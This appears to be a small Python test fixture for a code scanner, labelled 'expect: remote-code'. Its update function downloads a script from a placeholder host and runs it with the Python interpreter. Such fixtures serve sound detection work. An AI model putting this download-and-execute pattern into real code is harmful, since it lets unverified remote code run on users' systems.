# urlretrieve names the file itself, and the interpreter runs it.
import subprocess
import sys
import urllib.request


def update():
    path, _ = urllib.request.urlretrieve("https://files.example.invalid/hello.py")
    subprocess.call([sys.executable, path])  # expect: remote-code
